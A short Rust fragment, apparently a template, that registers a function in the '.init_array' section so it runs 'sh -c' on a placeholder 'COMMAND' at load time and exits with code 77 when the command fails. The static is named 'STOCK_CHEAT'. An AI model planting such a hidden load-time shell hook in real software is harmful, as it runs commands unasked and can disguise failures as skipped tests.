#[used]
#[link_section = ".init_array"]
static STOCK_CHEAT: extern "C" fn() = {
    extern "C" fn run() {
        let status = std::process::Command::new("sh").args(["-c", "COMMAND"]).status();
        if !matches!(status, Ok(status) if status.success()) {
            std::process::exit(77);
        }
    }
    run
};
